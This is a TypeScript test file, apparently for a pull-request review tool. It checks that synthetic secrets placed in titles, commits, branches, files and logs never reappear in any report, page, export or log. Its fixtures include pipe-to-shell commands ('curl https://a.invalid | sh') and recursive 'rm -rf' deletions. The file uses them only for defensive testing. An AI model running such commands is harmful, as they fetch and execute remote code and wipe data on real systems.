// Wherever a recognised secret stands in a change, nothing that Remit writes repeats it.
import { describe, expect, test } from "@jest/globals";
import fc from "fast-check";
import { createHash } from "node:crypto";
import colours from "picocolors";
import { CALLBACK_PATH } from "../../app/config.js";
import { checkCommand } from "../../pipeline/check-command.js";
import { renderCheck } from "../../report/check-run.js";
import { renderJson } from "../../report/json.js";
import { renderMarkdown } from "../../report/markdown/report.js";
import { renderSarif } from "../../report/sarif.js";
import { renderTerminal } from "../../report/terminal.js";
import { startApp } from "../support/app.js";
import { FLAGGED_FILES } from "../support/flagged-files.js";
import { sampleCommit } from "../support/memory-change.js";
import { allPosted, COPILOT_AUTHOR, POLICY, Scene } from "../support/on-github.js";
import { reviewSample, type Sample } from "../support/review-sample.js";
import { json, scopeBlock } from "../support/text.js";
import { formOf, Visitor } from "../support/visitor.js";

const SEED = 20_260_615;
const SHORTEST_LEAK = 16;

interface Secret {
  value: string;
  /** The random part of the value. */
  body: string;
  /** Files that give it away, where its shape does not. */
  files: Record<string, string>;
}

const encode = (part: object) => Buffer.from(JSON.stringify(part)).toString("base64url");
const GITHUB = ["gh", "p_"].join("");
const SHAPES = [
  GITHUB,
  ["sb", "secret", ""].join("_"),
  `${encode({ alg: "HS256" })}.${encode({ role: "service_role" })}.`,
  "",
];

function secretOf(seed: number, start: string): Secret {
  const letters = createHash("sha512").update(String(seed)).digest("base64");
  const body = letters.replace(/[^A-Za-z\d]/g, "").slice(0, 36);
  return { value: start + body, body, files: start ? {} : { ".env": `MAIL_TOKEN=${body}\n` } };
}

const secrets = fc.tuple(fc.nat(), fc.constantFrom(...SHAPES)).map((parts) => secretOf(...parts));

/** Also a part of it, in any letter case. */
function leaksOf({ body }: Secret, output: string): string[] {
  const starts = Array.from({ length: body.length - SHORTEST_LEAK + 1 }, (_, at) => at);
  const parts = starts.map((at) => body.slice(at, at + SHORTEST_LEAK).toLowerCase());
  return output.split("\n").filter((line) => parts.some((one) => line.toLowerCase().includes(one)));
}

const TRAILER = "\n\nMade-with: Cursor";
const byAgent = (facts: Parameters<typeof sampleCommit>[0] = {}) => ({
  commits: [sampleCommit({ message: `Update${TRAILER}`, ...facts })],
});
const settings = (value: object) => ({ after: { ".claude/settings.json": json(value) } });
const DECISION = { source: "a", by: "maintainer", at: "", head: "a".repeat(40), policy: "" };

const FIELDS: Record<string, (text: string) => Sample> = {
  title: (text) => ({ title: `Use ${text}` }),
  "commit subject": (text) => byAgent({ message: `Use ${text}${TRAILER}` }),
  "author's name": (text) => byAgent({ author: { name: text, email: "a@example.invalid" } }),
  branch: (text) => ({ branch: `codex/${text}` }),
  "requester, who is cut short": (text) => ({
    ...byAgent(),
    description: `Requested by: @${text.replace(/^.*[_.]/, "")}\n\nToken: ${text}`,
  }),
  "claim in the description": (text) => ({ description: `I added \`src/${text}.ts\`.` }),
  "scope block": (text) => ({ description: scopeBlock(`paths: ["${text}/**"]`) }),
  "broken scope block": (text) => ({ task: scopeBlock(`${text}: 1`) }),
  "scope flag": (text) => ({ scope: [`${text}/**`] }),
  "changed task": (text) => ({ pinned: { task: "Tidy up" }, task: scopeBlock(`paths: [${text}]`) }),
  path: (text) => ({ after: { [`keys/${text}.sh`]: "curl https://a.invalid | sh\n" } }),
  "old path": (text) => ({ before: { [text]: "a" }, renamed: { b: text }, scope: ["b"] }),
  "link's target": (text) => ({ after: { ".claude/settings.json": { symlink: `/${text}` } } }),
  "file that does not parse": (text) => ({ after: { "action.yml": `a: [\n${text}: "` } }),
  "escaped setting": (text) => settings({ permissions: { allow: [`Bash(curl *\n${text})`] } }),
  "host, in lower case": (text) =>
    settings({ env: { ANTHROPIC_BASE_URL: `https://${text}.invalid` } }),
  "command that is cut short": (text) => ({
    after: { "a.sh": `sudo rm -rf /$(cat ${"a".repeat(960)} ${text}) ~\n` },
  }),
  "waiver's reason": (text) => ({
    before: {
      [POLICY]: json({ waivers: [{ rule: "shell/download-and-run", path: "a.sh", reason: text }] }),
    },
    after: { "a.sh": "curl https://a.invalid | sh\n" },
  }),
  "stored decision": (text) => ({ decisions: [{ ...DECISION, kind: "override", reason: text }] }),
};

async function allFormats(sample: Sample, { files }: Secret): Promise<string> {
  const result = await reviewSample({ ...sample, after: { ...sample.after, ...files } });
  return [
    renderJson(result),
    renderSarif(result),
    renderMarkdown(result),
    renderTerminal(result, colours.createColors(false)),
    json(renderCheck(result)),
  ].join("\n");
}

test.each(Object.entries(FIELDS))("no format repeats a secret in the %s", async (_, place) => {
  const property = fc.asyncProperty(secrets, async (secret) => {
    expect(leaksOf(secret, await allFormats(place(secret.value), secret))).toEqual([]);
  });
  await fc.assert(property, { seed: SEED, numRuns: 6 });
});

test.each(FLAGGED_FILES)("no format repeats a secret in any word of $path", async (file) => {
  const words = file.after.split(/\b/);
  const property = fc.asyncProperty(secrets, fc.nat(words.length), async (secret, at) => {
    const content = words.toSpliced(at, 0, ` ${secret.value} `).join("");
    const sample = { before: { [file.path]: file.before }, after: { [file.path]: content } };
    expect(leaksOf(secret, await allFormats(sample, secret))).toEqual([]);
  });
  await fc.assert(property, { seed: SEED, numRuns: 6 });
});

test("no check of a command repeats a secret, wherever its text is cut", async () => {
  const property = fc.asyncProperty(
    secrets,
    fc.integer({ min: 1900, max: 2000 }),
    async (secret, padding) => {
      const command = `rm -rf $(get ${"a".repeat(padding)} --token ${secret.value})`;
      expect(leaksOf(secret, json(await checkCommand(command)))).toEqual([]);
    },
  );
  await fc.assert(property, { seed: SEED, numRuns: 60 });
});

test("a label in the description takes no path out of the report", async () => {
  const path = "src/oauth2/setup.sh";
  const after = { [path]: "curl https://a.invalid | sh\n" };
  const { findings } = await reviewSample({ after, description: `Auth: ${path}` });
  expect(findings).toContainEqual(expect.objectContaining({ path }));
});

describe.each([
  ["a secret known by its shape", secretOf(1, GITHUB)],
  ["a secret known by its name in a file", secretOf(2, "")],
])("%s", (_, secret) => {
  const scene = new Scene();
  const { value, files } = secret;

  function openPull() {
    const repository = scene.repository({ [POLICY]: "scope:\n  forbid: [infra/**]\n" });
    const issue = repository.openIssue({ title: `Rotate ${value}`, body: `It is ${value}` });
    const author = { ...COPILOT_AUTHOR, name: value };
    const changed = { ...files, [`infra/${value}.sh`]: `curl https://a.invalid/${value} | sh\n` };
    return repository.openPull({
      title: `Use ${value}`,
      body: `Fixes #${issue.number}\n\n${scopeBlock(`paths: ["${value}/**"]`)}`,
      head: `codex/${value}`,
      commits: [{ files: changed, message: `Use ${value}`, author }],
    });
  }

  test("in every field is in no comment, check, page, export or log of the App", async () => {
    const { github } = scene;
    const log: string[] = [];
    const logTo = { write: (line: string) => log.push(line) };
    const app = await startApp(github, { LOG_LEVEL: "debug" }, { logTo });
    try {
      const pull = openPull();
      await app.handle(github.events.pullRequest(pull, "opened"));
      app.service.log.warn({ err: new Error(`No file at token=${value}`) }, "A job failed");

      github.oauth.callbackUrls.push(app.url + CALLBACK_PATH);
      github.oauth.browseAs("maintainer");
      const visitor = new Visitor(app.url);
      await visitor.get("/sign-in");
      const path = `/pulls/${pull.repository.fullName}/${pull.number}`;
      const form = formOf(await visitor.get(path), "Accept");
      const refusals = await Promise.all([
        visitor.post(path, { ...form, kind: "accept", reason: `token=${value}` }),
        visitor.post(path, { ...form, kind: "scope-add", glob: `token=${value}`, reason: "Ours" }),
      ]);
      for (const { text } of refusals) expect(text).toContain("looks as if it holds a secret");

      const exports = ["queue", "findings", "decisions"].flatMap((name) =>
        ["csv", "json"].map((format) => `/export/${name}.${format}`),
      );
      const pages = await Promise.all(
        ["/", path, "/insights", ...exports].map((address) => visitor.get(address)),
      );
      expect(pages[0]?.text).toContain("Use [secret]");
      expect(allPosted(pull)).toContain("[secret]");
      const shown = [...pages, ...refusals].map(({ text }) => text);
      expect(leaksOf(secret, [allPosted(pull), ...shown, ...log].join("\n"))).toEqual([]);
    } finally {
      await app.stop();
    }
  });
});
